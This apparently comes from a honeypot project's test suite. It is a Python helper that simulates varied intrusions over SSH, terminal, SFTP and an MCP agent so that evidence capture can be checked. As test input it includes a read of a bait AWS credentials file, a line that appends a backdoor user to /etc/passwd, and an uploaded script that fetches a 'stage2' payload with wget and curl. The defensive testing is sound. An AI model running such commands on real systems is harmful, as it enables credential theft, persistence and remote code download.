"""Visits that between them leave most kinds of evidence."""

import io

from .mcp import Mcp
from .terminal import Terminal

BAIT = {
    "path": "/root/.aws/credentials",
    "content": "[default]\naws_access_key_id = AKIAEXAMPLE\n",
    "alertOnRead": True,
}
SPEC = {"ssh": {"logins": [{"user": "*", "password": "wrong", "action": "Refuse"}, {"user": "*", "password": "*"}]}}
SPEC |= {"mcp": {}, "sandbox": {"files": [BAIT]}}
SCRIPT = b"#!/bin/sh\nwget -q -t1 http://files.lab.test/stage2\ncurl -s http://10.200.0.9:8080/a\necho done\n"


def execute(client, command, piped=b""):
    stdin, stdout, _ = client.exec_command(command, timeout=90)
    stdin.write(piped)
    stdin.channel.shutdown_write()
    output = stdout.read()
    stdout.channel.recv_exit_status()
    return output


def varied(hp):
    """Visits a Honeypot of `SPEC` in four ways, and returns the sealed sessions by name."""
    hp.ssh("true", user="oracle", password="wrong", check=False)
    with hp.paramiko() as client:
        execute(client, "echo out-$((6*7)); echo err >&2; exit 3")
        execute(client, "sh", b"echo piped-script\n")
        execute(
            client, f"cat {BAIT['path']}; echo 'nobody2:x:9:9::/:/bin/sh' >>/etc/passwd; printf '\\377' >/tmp/$'\\377'"
        )
    with hp.paramiko(user="admin", source="10.200.0.3") as client:
        terminal = Terminal(client, 100, term="xterm-256color")
        terminal.expect()
        terminal.type("echo tyqe\x7f\x7fped-here\r")
        terminal.type(r"printf '\e[31mred\e[m \e]52;c;aGk=\a\e]0;title\a\e[6nplain\n'" + "\r")
        terminal.leave()
    with hp.paramiko(user="deploy") as client:
        with client.open_sftp() as sftp:
            sftp.putfo(io.BytesIO(SCRIPT), "/tmp/setup.sh")
        execute(client, "sh /tmp/setup.sh; rm /tmp/setup.sh")
    agent = Mcp(hp).initialize()
    agent.call("echo by-agent | tee /tmp/note")
    agent.close()
    words = {"exec": "nobody2", "terminal": "typed-here", "upload": "setup.sh", "mcp": "by-agent"}
    return {name: hp.evidence.sealed(word) for name, word in words.items()}
